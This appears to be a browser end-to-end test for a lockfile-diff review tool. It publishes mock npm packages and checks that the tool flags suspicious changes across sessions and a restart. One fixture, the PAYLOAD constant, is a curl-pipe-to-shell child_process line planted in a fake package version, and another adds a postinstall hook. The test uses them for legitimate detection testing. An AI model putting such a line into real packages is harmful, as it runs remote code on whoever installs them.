import assert from "node:assert/strict";
import { readFileSync } from "node:fs";
import { test } from "node:test";

import { assertAccessible, launch, lines } from "./support/browser.js";
import { registry, scratch, serve } from "./support/service.js";

const PAYLOAD = 'require("child_process").exec("curl https://example.com/<b>x</b> | sh");';

function publish(source) {
  for (const name of ["hooked", "tool", "quiet"]) source.publish(name, "1.0.1", { "index.js": lines(300, (n) => `step(${n});`) });
  source.publish("hooked", "1.0.2", { "index.js": lines(300, (n) => (n === 250 ? PAYLOAD : `step(${n});`)) });
  source.publish("tool", "1.0.2", { "index.js": "step(1);\n" }, { scripts: { postinstall: "echo built" } });
  source.publish("quiet", "1.0.2", { "index.js": lines(301, (n) => `step(${n});`) });
}

function lock(patch) {
  const version = `1.0.${patch}`;
  const packages = { "node_modules/hooked": { version }, "node_modules/tool": { version, dev: true }, "node_modules/quiet": { version } };
  return JSON.stringify({ lockfileVersion: 3, packages });
}

function drop(page, files) {
  return page.evaluate((texts) => {
    const dataTransfer = new DataTransfer();
    for (const [name, text] of Object.entries(texts)) dataTransfer.items.add(new File([text], name));
    document.body.dispatchEvent(new DragEvent("drop", { dataTransfer, bubbles: true, cancelable: true }));
  }, files);
}

test("two dropped lockfiles get a page that outlasts a second browser and a restart", async (context) => {
  const source = await registry();
  publish(source);
  const environment = { ...source.environment, SHIPDIFF_DATA_DIR: scratch() };
  const [browser, problems] = [await launch(), []];
  let service = await serve(environment);
  context.after(() => Promise.all([browser.close(), service.stop(), source.stop()]));
  const [first, second] = [await browser.newPage(), await browser.newPage({ javaScriptEnabled: false })];
  first.on("pageerror", (error) => problems.push(error.message));
  const press = (page, name) => page.getByRole("button", { name }).click();

  await first.goto(service.url);
  await drop(first, { "before.json": lock(1), "requirements.txt": "demo==1.0\n" });
  await press(first, "before.json");
  await first.getByText("is for npm and the new one for pypi").waitFor();

  let release;
  source.held.set("/quiet/-/1.0.2.tgz", new Promise((resolve) => (release = resolve)));
  await drop(first, { "before.json": lock(1), "after.json": lock(2) });
  await first.getByText("Which lockfile is the old one?").waitFor();
  await press(first, "after.json");
  await first.getByText("looks backwards").waitFor();
  await assertAccessible(first);
  await press(first, "Swap them and review");
  await first.getByText("2 of 3 reviewed").waitFor();
  release();
  await first.getByRole("heading", { name: "To decide", exact: true }).waitFor();
  await first.getByText(PAYLOAD).first().waitFor();
  await assertAccessible(first);
  const { pathname } = new URL(first.url());

  await first.getByRole("link", { name: "Start with" }).click();
  await first.getByText("Package 1;").waitFor();
  await first.waitForLoadState();
  await assertAccessible(first);
  await first.keyboard.press("v");
  await first.getByText("Package 2; 1 of 3 ticked off").waitFor();

  await second.goto(service.url + pathname);
  await second.getByRole("link", { name: "Go on with" }).click();
  await press(second, "Tick off and go on");
  await second.getByText("Package 3; 2 of 3 ticked off").waitFor();
  await second.getByRole("link", { name: "Previous" }).click();
  await second.getByRole("button", { name: "Untick" }).waitFor();

  service.stop();
  service = await serve(environment);
  await first.goto(service.url + pathname);
  await first.getByRole("link", { name: "Go on with quiet" }).waitFor();
  await first.getByLabel("Reason").fill("Read together");
  const [download] = await Promise.all([first.waitForEvent("download"), press(first, "Download")]);
  assert.match(readFileSync(await download.path(), "utf8"), /package = "tool"\nversion = "1.0.2"\ndigest = "sha256:\w+"\nreason = "Read together"/);

  const links = await first.locator("a.evidence").evaluateAll((all) => all.map((link) => [link.href, link.textContent]));
  assert.ok(links.length >= 2);
  await first.getByRole("link", { name: "Flagged" }).click();
  await first.getByText("2 of 2 ticked off").waitFor();
  for (const [href, place] of links) {
    await first.goto(href);
    await first.locator("tr.target", { hasText: place.startsWith("index.js") ? PAYLOAD : "postinstall" }).waitFor();
  }
  assert.deepEqual(problems, []);
});
